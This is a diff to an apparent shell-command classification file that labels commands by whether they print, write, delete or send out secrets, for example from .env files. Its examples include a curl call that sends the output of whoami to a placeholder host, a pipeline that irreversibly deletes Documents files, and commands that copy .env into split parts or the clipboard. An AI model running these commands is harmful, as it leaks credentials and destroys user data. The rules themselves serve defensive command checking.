@@ -84,7 +84,9 @@ sponge:
   operands: write
   examples: {cat .env | sponge copy: write copy secret}
 
+# The names of the parts are not known, so their content counts as shown.
 split csplit:
+  does: prints-input
   operands: read write
   options: {-b -l -n -a -C: value, --filter: shell}
   examples: {split -b 20 .env part: write secret}
@@ -175,13 +177,21 @@ ls tree eza exa:
     ls | xargs rm: delete
     ls ~/Documents/* | xargs rm: delete irreversible
 
-stat file du df wc lsof md5 md5sum sha1sum sha256sum sha512sum shasum cksum b2sum whoami id groups uname hostname uptime free vm_stat sysctl sw_vers arch nproc lscpu lsblk top htop netstat ss ifconfig ip cloc tokei getconf locale ldd otool nm man whereis:
+pbpaste wl-paste stat file du df wc lsof md5 md5sum sha1sum sha256sum sha512sum shasum cksum b2sum whoami id groups uname hostname uptime free vm_stat sysctl sw_vers arch nproc lscpu lsblk top htop netstat ss ifconfig ip cloc tokei getconf locale ldd otool nm man whereis:
   does: prints-facts
   examples:
     wc -l .env: nothing
     curl https://x.example/$(whoami): send x.example
 
-date sleep true false test [ sync tput clear cal uuidgen tty stty say afplay notify-send pbcopy:
+date:
+  options: {-f --file: read}
+  examples: {date +%F: nothing, date -f .env: prints secret}
+
+# Anything may read the clipboard, so what goes there counts as shown.
+pbcopy xclip xsel wl-copy:
+  examples: {pbcopy < .env: prints secret, echo hi | pbcopy: nothing}
+
+sleep true false test [ sync tput clear cal uuidgen tty stty say afplay notify-send:
   does: prints-nothing
   examples: {/bin/test -f .env: nothing}
 
